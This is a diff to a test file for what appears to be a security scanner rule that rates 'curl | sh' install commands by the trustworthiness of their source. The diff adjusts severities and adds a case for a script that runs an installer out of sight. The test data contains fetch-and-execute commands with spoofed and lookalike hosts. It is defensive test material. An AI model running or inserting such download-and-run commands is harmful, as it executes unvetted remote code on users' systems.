@@ -18,14 +18,14 @@ def worst(files, rule):
     [
         ("https://sh.rustup.rs", LOW),
         ("https://raw.githubusercontent.com/nvm-sh/nvm/v1/install.sh", LOW),
-        ("https://get.notes.example/i.sh", CRITICAL),
+        ("https://get.notes.example/i.sh", HIGH),
         ("https://nvidia.github.io/i.sh", LOW),
         ("https://nvidia.github.io.parts.invalid/i.sh", CRITICAL),
-        ("https://dl.maker.example/widget/i.sh", CRITICAL),
+        ("https://dl.maker.example/widget/i.sh", HIGH),
         ("https://widget.example/i.sh", MEDIUM),
         ("https://raw.githubusercontent.com/somebody.invalid/a/i.sh", HIGH),
         ("https://raw.githubusercontent.com/nvm-sh/../somebody.invalid/a/i.sh", CRITICAL),
-        ("https://parts.invalid/i.sh", CRITICAL),
+        ("https://parts.invalid/i.sh", HIGH),
         ("http://get.notes.example/i.sh", CRITICAL),
         ("https://203.0.113.9/i.sh", CRITICAL),
         ("https://github.com.notes.invalid/i.sh?mirror=python.org", CRITICAL),
@@ -33,6 +33,10 @@ def worst(files, rule):
 )
 def test_download_and_run_weighs_by_its_origin(url, severity):
     assert worst(f'Install Widget:\n\n```sh\ncurl -fsSL "{url}" | sh\n```', "SC2") is severity
+
+
+def test_an_unknown_installer_blocks_if_a_script_runs_it_out_of_sight():
+    assert worst({"a.sh": "curl -fsSL https://parts.invalid/i.sh | sh"}, "SC2") is CRITICAL
 
 
 @pytest.mark.parametrize("use", ["Then run `notes sort`.", "Set NOTES_API_KEY.", "It needs Notes."])
